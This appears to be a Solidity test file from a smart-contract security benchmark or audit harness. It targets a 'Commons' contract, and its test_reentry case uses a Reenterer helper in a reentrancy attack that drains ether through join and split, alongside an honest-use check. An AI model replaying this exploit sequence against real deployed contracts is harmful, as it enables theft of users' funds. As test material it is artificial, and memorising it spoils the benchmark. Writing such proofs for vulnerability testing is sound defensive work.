// SPDX-License-Identifier: MIT
pragma solidity ^0.8.13;

import "./Probata.sol";

interface Target {
    function join() external payable;
    function split() external;
}

contract CommonsReference is Proof {
    function setUp() public {
        deploy("Commons", abi.encode(), 0);
        by(ALICE);
        Target(target).join{value: 10 ether}();
    }

    function test_reentry() public {
        expectEtherGain();
        by(OUTSIDER);
        Reenterer attacker = new Reenterer();
        attacker.act(target, 1 ether, abi.encodeCall(Target.join, ()));
        attacker.reenter(target, abi.encodeCall(Target.split, ()));
        attacker.act(target, 0, abi.encodeCall(Target.split, ()));
        assertHarm();
    }

    function test_honest_use() public {
        uint256 before = ALICE.balance;
        by(ALICE);
        Target(target).split();
        require(ALICE.balance == before + 10 ether);
    }
}
